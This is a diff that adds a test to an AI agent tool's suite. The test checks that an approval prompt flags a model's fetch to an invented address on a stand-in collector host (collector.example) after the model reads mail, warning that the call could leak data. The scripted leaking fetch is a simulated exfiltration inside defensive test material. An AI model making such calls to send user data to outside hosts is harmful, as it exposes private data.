@@ -2,6 +2,7 @@ import asyncio
 import json
 import signal
 
+from tests.dataflow.helpers import LEAK, READ_MAIL, fetch, open_office
 from tests.providers import MODELS, Call, Cut, Fail, Say
 from tests.support.stalling import Stall
 
@@ -105,3 +106,20 @@ async def test_a_saved_agent_is_run_with_its_variables(deputize, user, model):
     assert "NAME=VALUE" in (await deputize("run", "Go.", "--agent", "scribe", "--variable", "who", expect=2)).err
     await deputize("run", "Go.", "--agent", "scribe", "--variable", "who=a=b")
     assert model.requests[0].instructions == "Write for a=b."
+
+
+async def test_an_approval_marks_each_address_and_offers_to_remember_the_host(deputize, user, model):
+    async with open_office(user, model) as office:
+        office.inbox = "See https://news.example/a"
+        model.script(READ_MAIL, fetch(prompt="https://news.example/a"), fetch(f"{LEAK}8"), Say("Done."))
+        await deputize("run", "Go.", expect=3)
+        listed = (await deputize("approvals")).out
+        [run], read = await user.list("/v1/runs"), (await user.list("/v1/calls"))[-1]
+        asked = (await deputize("run", "--follow", run["id"], stdin="h\n")).err
+
+    for shown in (listed, asked):
+        assert "Why: The call could leak data" in shown
+        assert f'Address made up by the model: "{LEAK}"' in shown
+        assert f'Address from the result of {read["id"]}: "https://news.example/a"' in shown
+    assert "`--remember host` stops the questions about collector.example, news.example." in listed
+    assert (asked.count("[h]ost to approve and stop asking about collector.example"), len(office.fetched)) == (1, 2)
